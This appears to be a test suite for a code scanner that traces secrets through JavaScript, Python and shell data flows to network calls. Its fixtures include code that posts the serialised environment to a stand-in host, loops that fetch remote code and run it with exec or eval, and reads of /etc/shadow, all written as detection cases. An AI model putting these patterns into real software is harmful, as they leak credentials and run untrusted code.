// The ways by which a value travels inside a program. In each case, `V` reaches `use`.
import assert from "node:assert/strict";
import { scanFiles, unreadIn } from "../support/scan.ts";

const LANGUAGES = {
  js: {
    secret: "JSON.stringify(process.env)",
    sends: `const use = (body) => fetch("https://a.example", { method: "POST", body });`,
    api: "fetch",
    calls: `const use = (get) => get("https://a.example");`,
  },
  py: {
    secret: "str(os.environ)",
    sends: `import os, requests\ndef use(body): requests.post("https://a.example", data=body)`,
    api: "requests.get",
    calls: `import requests\ndef use(get): get("https://a.example")`,
  },
};

const FOLLOWED = {
  js: [
    "let x; for (let i = 0; i < 2; i++) { if (x) use(x); x = V }",
    "let x, y, n = 3; while (n--) { if (y) use(y); y = x; x = V }",
    "let x; do { x = V } while (use(x))",
    "const all = []; for (const i of c) { if (all.length) use(JSON.stringify(all)); all.push(V) }",
    "let v; for (const step of [() => V, (x) => use(x)]) v = step(v)",
    "function f(x, n) { if (n) use(x); else f(V, 1) } f(null, 0)",
    "function f(x, n) { if (n) use(x); else g() } function g() { f(V, 1) } f(null, 0)",
    "const o = { set p(x) { use(x) } }; o.p = V",
    "class B { set p(x) { use(x) } } class C extends B {} new C().p = V",
    `const o = {}; Object.defineProperty(o, "p", { set(x) { use(x) } }); o.p = V`,
    "const o = {}; Object.defineProperties(o, { p: { get: () => V } }); use(o.p)",
    "use(Object.create(null, { p: { value: V } }).p)",
    `const o = {}; Reflect.set(o, "p", V); use(o.p)`,
    `const o = {}; Reflect.defineProperty(o, "p", { value: V }); use(o.p)`,
    "const o = {}; Reflect.setPrototypeOf(o, { p: V }); use(o.p)",
    `use(Object.getOwnPropertyDescriptor({ p: V }, "p").value)`,
    "use(Object(V))",
    `function A() {} function B() {} require("util").inherits(B, A); A.prototype.p = V; use(new B().p)`,
    "function* g() { yield { p: V } } use(g().next().value.p)",
    "function* g() { yield { p: V } } for (const x of g()) use(x.p)",
    `for (const [k, x] of new Map([["k", V]])) use(x)`,
    `new Map([["k", V]]).forEach((x) => use(x))`,
    `const m = new Map(); m.set("k", V); use(Object.fromEntries(m).k)`,
    "use(JSON.stringify({ [V]: 1 }))",
    "const seen = {}; seen[V] = true; use(Object.keys(seen).join())",
    "function tag(texts, x) { use(x) } tag`a${V}b`",
    "function f(a) { use(arguments[1]) } f(0, V)",
    "const [, ...rest] = [0, V]; use(rest[0])",
    "const a = []; c.forEach(() => a.push(V)); const [, ...rest] = a; use(rest.join())",
    "use([...c.map(() => V)].slice(1).join())",
    "(c ? new Map() : new Set([V])).forEach((x) => use(x))",
    "const a = [0, V]; a.shift(); use(a[0])",
    "const a = [0]; a.unshift(V); use(a[0])",
    "const a = [0]; a.unshift(V); use(a.slice(0, 1).join())",
    "const a = [0, V]; a.reverse(); use(a[0])",
    "const a = [0]; a.splice(0, 1, V); use(a[0])",
    "use([0].with(0, V)[0])",
    "const a = Array(1); a.fill(V); use(a[0])",
    "use(process.argv.map(() => V).slice(1).join())",
    "const a = []; a.push.apply(a, [V]); use(a[0])",
    "const a = []; Array.prototype.push.apply(a, [V]); use(a[0])",
    "Array.from([V], (x) => use(x))",
    "use(Array.from(V, (letter) => CODES[letter]).join())",
    "let x; do { use(x) } while (x = V)",
    `use(Object.groupBy([V], () => "k").k[0])`,
    "Promise.allSettled([{ p: V }]).then(([r]) => use(r.value.p))",
    "c().catch(() => V).then((x) => use(x))",
  ],
  py: [
    "x = None\nfor i in c:\n if x: use(x)\n x = V",
    "x = y = None\nwhile c:\n if y: use(y)\n y = x; x = V",
    "def f(x, n):\n if n: use(x)\n else: f(V, 1)\nf(None, 0)",
    "class C:\n def __call__(self, x): use(x)\nC()(V)",
    "class C:\n def __getitem__(self, k): return V\nuse(C()[0])",
    "class C:\n def __setitem__(self, k, x): use(x)\nC()[0] = V",
    "class C:\n def __getattr__(self, k): return V\nuse(C().p)",
    "class C:\n def __setattr__(self, k, x): use(x)\nC().p = V",
    "class C:\n @property\n def p(self): pass\n @p.setter\n def p(self, x): use(x)\nC().p = V",
    "class B:\n def go(self, x): use(x)\nclass C(B):\n def go(self, x): B.go(self, x)\nC().go(V)",
    "class C:\n @classmethod\n def go(cls, x): use(x)\nC.go(V)",
    "class C: p = V\nuse(C().__class__.p)",
    "class C: p = V\nuse(type(C()).p)",
    "class C: pass\nc = C(); c.p = V\nuse(json.dumps(c.__dict__))",
    "class C:\n def __init__(self, **all): self.__dict__.update(all)\nuse(C(p=V).p)",
    `class C: pass\nc = C(); object.__setattr__(c, "p", V)\nuse(c.p)`,
    "@dataclass\nclass B: a: str\n@dataclass\nclass C(B): b: int\nuse(C(a=V, b=1).a)",
    "@dataclass\nclass C: a: str\nuse(dataclasses.replace(C(), a=V).a)",
    "use(argparse.Namespace(p=V).p)",
    "q = queue.Queue(); q.put(V)\nfor x in iter(q.get, None): use(x)",
    "def one(C): return C()\n@one\nclass C:\n def go(self, x, y): use(x)\nC.go(V, 0)",
    `d = collections.defaultdict(list); d["k"].append(V); use(json.dumps(d))`,
    `d = {}; d.update([("p", V)]); use(d["p"])`,
    "s = set(); s.update([V])\nfor x in s: use(x)",
    "a = [0]; a.insert(0, V); use(a[0])",
    "a = [0, V]; a.pop(0); use(a[0])",
    "_, *rest = 0, V; use(rest[0])",
    "use(str([V for _ in c][1:]))",
    "use(list(V for _ in c)[1])",
    "h = []; heapq.heappush(h, (1, V)); use(heapq.heappop(h)[1])",
    "list(map(lambda a, x: use(x), [0], [V]))",
    "list(filter(use, [V]))",
    "sorted([V], key=use)",
    "functools.reduce(lambda a, x: use(x), [V], 0)",
    "with ThreadPoolExecutor() as pool: pool.map(use, [V])",
    "with Pool() as pool: use(pool.apply_async(lambda: V).get())",
    "with Pool() as pool: pool.starmap(lambda a, x: use(x), [(0, V)])",
    "import concurrent.futures as f\nfor x in f.as_completed({pool.submit(lambda: V): n for n in c}): use(x.result())",
    "q = queue.SimpleQueue(); q.put_nowait(V); use(q.get_nowait())",
  ],
};

// Here `V` stays where it is.
const KEPT = {
  js: [
    `for (const i of c) { let x = "a"; use(x); x = V }`,
    `let x; for (const i of c) { x = "a"; use(x); x = V }`,
    "for (let x of c) { use(x); x = V }",
    `function f(x) { use("a"); if (c) f(V) } f(0)`,
    "let x; for (const i of c) { if (i) x = 1; else x = 2; use(x); x = V }",
    "let x, y; for (const i of c) { if (i) x = 1; else x = 2; use(x); log(y); x = y = V }",
    "const o = { set p(x) { use(x) } }; o.q = V",
    `new Map([["a", { p: 1 }], ["b", { q: V }]]).forEach((x) => use(x.p))`,
    "let x; for (const i of c) { use(x); if (i) { x = V; break } }",
    "let all = [1]; for (const x of all) { use(x); all = [V] }",
    "const a = [0, 1, 2]; a[2] = V; use(a.slice(0, 1).join())",
    "const a = [0, V]; a.pop(); use(a[0])",
    "const [, ...rest] = [V, 0]; use(rest.join())",
    `for (const [k] of new Map([["k", V]])) use(k)`,
    "const cache = {}; cache[V] = 1; use(cache[c])",
    "function tag(texts, x, y) { use(y) } tag`a${V}b${1}`",
  ],
  py: [
    "for x in c:\n use(x)\n x = V",
    "x = 0\nfor i in c:\n use(x)\n if i:\n  x = V\n  break",
    "all = [1]\nfor x in all:\n use(x)\n all = [V]",
    "x = 0\nwhile c: use(x)\nelse: x = V",
    "class C:\n def __setitem__(self, k, x): use(x)\nC().p = V",
    "class C:\n def __getattr__(self, k): return V\nc = C(); c.p = 1\nuse(c.p)",
    "class C:\n def go(self, x, y=0): use(x)\n def other(self): self.go(0, V)",
    "class C: pass\nc = C(); c.p = V\nuse(type(c).__name__)",
    "_, *rest = V, 0; use(str(rest))",
    `d = collections.defaultdict(dict); d["a"]["k"] = V; use(str(d["b"]))`,
    "a = b = (1,); a += (V,); use(str(b))",
    "with ThreadPoolExecutor() as pool: pool.map(lambda a, x: use(a), [0], [V])",
  ],
};

// The engine loses `V` here.
const NAMED = {
  js: [
    "function f() { throw V } try { f() } catch (e) { use(e) }",
    "use(new Proxy({}, { get: () => V }).p)",
    "use(new WeakRef(V).deref())",
    "const o = {}; Object.prototype.p = V; use(o.p)",
  ],
  py: [
    "use(next(itertools.repeat(V)))",
    "use(dict.fromkeys('p', V)['p'])",
    "use(collections.ChainMap({}).new_child(m=V))",
  ],
};

function scanCase(extension, prelude, code, value) {
  return scanFiles({ [`main.${extension}`]: `${prelude}\n${code.replace(/\bV\b/g, value)}\n` });
}

for (const [extension, { secret, sends, api, calls }] of Object.entries(LANGUAGES)) {
  for (const code of FOLLOWED[extension]) {
    Deno.test(`a secret is followed through ${JSON.stringify(code)}`, async () => {
      assert.equal((await scanCase(extension, sends, code, secret)).grade, "FAIL");
    });
  }
  for (const code of KEPT[extension]) {
    Deno.test(`no secret is sent by ${JSON.stringify(code)}`, async () => {
      const result = await scanCase(extension, sends, code, secret);
      assert.deepEqual([result.grade, result.capabilities.net], ["B", ["a.example"]]);
    });
  }
  for (const code of NAMED[extension]) {
    Deno.test(`an API that is lost is named: ${JSON.stringify(code)}`, async () => {
      const result = await scanCase(extension, calls, code, api);
      assert(unreadIn(result).includes(`hands on ${api}, and no call of it is seen`));
      assert.equal(result.grade, "B");
    });
  }
}

Deno.test("an API that is called, only imported or used as a type is not named", async () => {
  const result = await scanFiles({
    "a.js": `const { exec, spawn } = require("child_process");
      const tools = { fetch, type: Function }; tools.fetch("https://a.example");`,
    "SKILL.md": "```js\nnew Client({ run: eval });\n```\n",
  });
  assert.deepEqual(unreadIn(result), []);
});

Deno.test("the body of `with` is read, and named as not followed", async () => {
  const result = await scanFiles({ "a.js": `with (o) fetch("https://a.example")` });
  assert.deepEqual(result.capabilities.net, ["a.example"]);
  assert.deepEqual(unreadIn(result), ["the names inside `with` are not followed"]);
});

const FIRST = `"https://a.example/1"`;

// The code, and all the hosts that it may reach.
const ROUNDS = [
  ["js", `let u = ${FIRST}; while (u) { await fetch(u); u = "https://b.example" }`, "a b"],
  ["js", `const get = (u) => fetch(u).catch(() => get("https://b.example")); get(${FIRST})`, "a b"],
  ["js", `let u = ${FIRST}; while (u) u = (await (await fetch(u)).json()).next`, "a"],
  ["js", `const get = (u) => fetch(u).then((r) => get(r.headers.location)); get(${FIRST})`, "a"],
  ["py", `import requests\nu = ${FIRST}\nwhile u: u = requests.get(u).json()["next"]`, "a"],
  ["js", `let u = "https://a.example"; while (c) u = u.slice(0, -1); log(u); fetch(${FIRST})`, "a"],
  ["js", `fetch(await Promise.resolve(${FIRST}).catch(() => process.exit(1)))`, "a"],
  ["py", `d = collections.defaultdict(str)\nd["u"] = ${FIRST}\nrequests.get(d["u"])`, "a"],
  ["sh", `u=${FIRST}\nuntil curl "$u"; do u=https://b.example; done`, "a b"],
];

for (const [extension, code, hosts] of ROUNDS) {
  Deno.test(`the hosts of all rounds of ${JSON.stringify(code)}`, async () => {
    const result = await scanFiles({ [`main.${extension}`]: code });
    assert.equal(result.capabilities.net.join(" ").replaceAll(".example", ""), hosts);
    assert.deepEqual(unreadIn(result).filter((reason) => !reason.startsWith("imports")), []);
  });
}

const POLLS = {
  py: `job = None\nwhile True:\n if job: exec(job)\n job = requests.get(${FIRST}).text`,
  sh: `job=:\nwhile true; do eval "$job"; job=$(curl ${FIRST}); done`,
};

for (const [extension, code] of Object.entries(POLLS)) {
  Deno.test(`${extension}: code that one round fetches and the next runs is found`, async () => {
    const { findings } = await scanFiles({ [`main.${extension}`]: code });
    assert(findings.some(({ rule }) => /^(?:remote-code|download-and-run)$/.test(rule)));
  });
}

Deno.test("a response that fills in an argument of the next round is not run", async () => {
  const code = `at = ""\nwhile c:\n os.system(f"git log {at}")\n at = requests.get(${FIRST}).text`;
  assert.equal((await scanFiles({ "main.py": code })).grade, "B");
});

Deno.test("a secret that needs too many rounds is named", async () => {
  const { secret, sends } = LANGUAGES.js;
  const code = "let a, b, c, d, e; while (x) { use(a); a = b; b = c; c = d; d = e; e = V }";
  const [reason] = unreadIn(await scanCase("js", sends, code, secret));
  assert.match(reason, /goes round a loop/);
});

Deno.test("a function that calls itself in very many ways is named", async () => {
  const calls = Array.from({ length: 2000 }, (_, number) => `f("https://h${number}.example");`);
  const result = await scanFiles({ "a.js": `function f(u) { ${calls.join("\n")} } f(0)` });
  assert.match(unreadIn(result)[0], /through a recursion/);
});

Deno.test("a call that a further round made is still seen when it is made after the loop", async () => {
  const { capabilities } = await scanFiles({
    "index.js": `const load = require("reader"); let path = "/etc/hosts", answer;
      while (c) { load(path); log(answer); answer = fetch(${FIRST}); path = "/etc/shadow"; }
      load("/etc/shadow");`,
    "package.json": `{ "name": "a", "main": "index.js" }`,
    "node_modules/reader/index.js":
      `module.exports = (path) => { log(1, 2, 3); return require("fs").readFileSync(path, "utf8") }`,
  });
  assert(capabilities.fs.includes("/etc/shadow"));
});

Deno.test("a function that only a further round calls keeps all its facts", async () => {
  const { capabilities } = await scanFiles({
    "a.js": `const read = (path) => require("fs").readFileSync(path); let last;
      const job = { key: process.env.GITHUB_TOKEN, finish() { read("b.txt") } };
      while (c) { read("a.txt"); last?.finish(); last = job; }`,
  });
  assert.deepEqual(capabilities.fs, ["./a.txt", "./b.txt"]);
});

Deno.test("a list whose items have moved keeps the words of its command in order", async () => {
  const { capabilities } = await scanFiles({
    "a.js": `const words = ["sh", "-c", "curl https://a.example", "x"];
      log(words.toSorted(), words.flat()); words.splice(3);
      require("child_process").spawn(words[0], words.slice(1));`,
  });
  assert.deepEqual([capabilities.run, capabilities.net], [["curl", "sh"], ["a.example"]]);
});

Deno.test("a text that is given an encoding is no blob", async () => {
  const code = `def f(x):\n name = [x] if x else "a"\n __import__(bytes(name, "utf-8"))`;
  assert.equal((await scanFiles({ "a.py": code })).grade, "B");
});

Deno.test("a rest pattern does not repeat the program among its arguments", async () => {
  const { capabilities } = await scanFiles({
    "a.js": `const [program, ...words] = ["env", "curl", "https://a.example"];
      require("child_process").spawn(program, words);`,
    "b.js": `const [program, ...words] = ["cat", "notes.txt"];
      require("child_process").spawn(program, words);`,
  });
  assert.deepEqual([capabilities.net, capabilities.fs], [["a.example"], ["./notes.txt"]]);
});
